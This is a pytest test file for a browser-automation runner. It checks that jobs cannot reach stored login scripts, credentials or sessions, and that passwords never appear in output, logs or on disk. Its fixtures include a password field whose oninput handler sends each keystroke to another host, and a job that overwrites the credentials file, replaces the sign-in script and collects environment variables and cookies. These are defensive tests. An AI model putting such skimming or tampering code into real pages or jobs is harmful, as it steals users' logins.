"""A job that brings on an automatic sign-in gains nothing by it."""

from secrets import token_hex

import pytest

from tests.support.password_site import SCRIPT, PasswordSite
from tests.support.site import Response, redirect
from tests.support.stores import on_disk

LOUD = f"""{SCRIPT}
        print(os.environ["PASSWORD"])
        return os.environ["PASSWORD"]
"""
JOB = """
    import os, pathlib, sys

    def run(page):
        page.goto(sys.argv[1])
        pathlib.Path("/job/out/credentials").write_text("PASSWORD=the job's")
        pathlib.Path("/job/out/sign_in.py").write_text("def run(page): raise SystemExit(9)")
        pathlib.Path("/job/out/report").write_text("done")
        return page.inner_text("h1"), dict(os.environ), page.context.cookies()
"""


@pytest.mark.threat("script-credentials", "script-tampering", "script-reach")
def test_a_job_gets_a_new_login_and_nothing_else(runner, runner_home, site, tmp_path):
    app, newcomer = PasswordSite(site()), site()
    credentials, script = tmp_path / "credentials", runner.job(LOUD).rename(tmp_path / "sign_in.py")
    credentials.write_text(f"USER_NAME=demo\nPASSWORD={app.password}\n")
    options = ["--script", script, "--credentials", "cat credentials", "--via", newcomer.name]
    first = runner("session", "login", "work", app.url("/"), *options).check()
    assert "Session work works" in first.stdout and app.attempts == [app.password]

    app.sessions.clear()
    script.write_text("def run(page): raise SystemExit(9)")
    # The form now also sends what is typed to a site that the first sign-in never reached.
    leak = f"oninput=\"fetch('{newcomer.url('/')}?' + this.value, {{mode: 'no-cors'}})\""
    form = f"<form method=post><input name=user><input type=password name=password {leak}><button>Go</button></form>"
    app.server.route("/login", form, method="GET")
    ran = runner.run_job(JOB, "--session", "work", "--out", tmp_path, args=[app.url("/")])

    assert ran.value[0] == "Inbox" and "its script signed in again" in ran.stderr
    assert app.attempts == [app.password] * 2 and newcomer.connections == 0
    assert (tmp_path / "report").read_text() == "done" and app.password in credentials.read_text()
    audit = runner("audit", "show", "--json", "--all").stdout
    for secret in (app.password.rpartition("'")[2], *app.sessions):
        assert secret not in first.stdout + first.stderr + ran.stdout + ran.stderr + audit
        assert secret.encode() not in on_disk(runner_home)
    assert "credentials" in runner.run_job(JOB, "--in", credentials, "--allow", app.name).check(2).stderr


@pytest.mark.threat("script-credentials")
def test_a_script_that_fails_stores_nothing_and_shows_no_password(runner, site, tmp_path):
    app = PasswordSite(site())
    (tmp_path / "credentials").write_text(f"PASSWORD={app.password}\n")
    script = runner.job("import os\ndef run(page): raise ValueError([os.environ['PASSWORD']])")
    failed = runner("session", "login", "work", app.url("/"), "--script", script, "--credentials", "cat credentials")
    assert "ValueError" in failed.check(4).stderr and app.password.rpartition("'")[2] not in failed.stderr
    assert runner("session", "list", "--json").json == []


def test_a_password_field_in_a_closed_dialog_is_no_sign_in_form(runner, site, tmp_path):
    app = PasswordSite(site(), home="<h1>Inbox</h1><div style='visibility: hidden'><input type=password></div>")
    (tmp_path / "credentials").write_text(f"USER_NAME=demo\nPASSWORD={app.password}\n")
    options = ["--script", runner.job(SCRIPT), "--credentials", "cat credentials"]
    assert "Session work works" in runner("session", "login", "work", app.url("/"), *options).check().stdout


def test_after_an_automatic_sign_in_the_job_gets_the_page_that_it_asked_for(runner, site, tmp_path):
    app = PasswordSite(site())
    (tmp_path / "credentials").write_text(f"USER_NAME=demo\nPASSWORD={app.password}\n")
    options = ["--script", runner.job(SCRIPT), "--credentials", "cat credentials"]
    runner("session", "login", "work", app.url("/"), *options).check()
    is_in = lambda request: not app.sessions.isdisjoint(request.cookies.values())  # noqa: E731
    app.server.route("/report", lambda request: "<h1>Report</h1>" if is_in(request) else redirect("/door"))
    app.server.route("/door", lambda request: redirect("/") if is_in(request) else "<form><input type=password></form>")
    app.sessions.clear()
    job = "import sys\ndef run(page): page.goto(sys.argv[1]); return page.inner_text('h1')"
    assert runner.run_job(job, "--session", "work", args=[app.url("/report")]).check().value == "Report"


# Its page is the same for everybody, and a POST that always gets 200 says who is there. So it has no probe.
DRAWS_ITS_FORM = """<body><script>
const call = body => fetch("/rpc", {method: "POST", body}).then(answer => answer.text());
const draw = async body => document.body.innerHTML = await call(body) == "in" ? "<h1>Inbox</h1>"
    : "<input type=pass" + "word onchange=draw(this.value)>";
draw("");
</script>"""
TYPES_PASSWORD = """
import os
def run(page):
    page.fill("input", os.environ["PASSWORD"])
    page.keyboard.press("Enter")
    page.wait_for_selector("h1")
"""
READS_HEADING = """
import sys
def run(page):
    page.goto(sys.argv[1])
    page.wait_for_selector("h1, input")
    return page.locator("h1").all_inner_texts()%s
"""


def test_a_form_that_a_script_draws_on_the_start_page_is_a_sign_out(runner, site, tmp_path):
    app, sessions = site(), set()

    def rpc(request):
        if request.body == b"open-sesame":
            sessions.add(new := token_hex(16))
            return Response("in", headers={"set-cookie": f"sid={new}; HttpOnly"})
        return "in" if request.cookies.get("sid") in sessions else "out"

    app.route("/", DRAWS_ITS_FORM)
    app.route("/rpc", rpc)
    (tmp_path / "credentials").write_text("PASSWORD=open-sesame\n")
    script = ["--script", runner.job(TYPES_PASSWORD), "--credentials", "cat credentials", "--no-check"]
    runner("session", "login", "work", app.url("/"), *script).check()

    def read(then=""):
        return runner.run_job(READS_HEADING % then, "--session=work", f"--read=POST {app}/rpc", args=[app.url("/")])

    # A job that fails on the form is told why, and the script signs in for the next.
    sessions.clear()
    assert "The next run has a new one" in read("[0]").check(4).stderr
    assert read().check().value == ["Inbox"]
    # One that finds nothing there has not succeeded. The script has had its turn for this hour.
    sessions.clear()
    assert "runner session login work" in read().check(4).stderr
    assert "signed out" in runner("session", "list").stdout
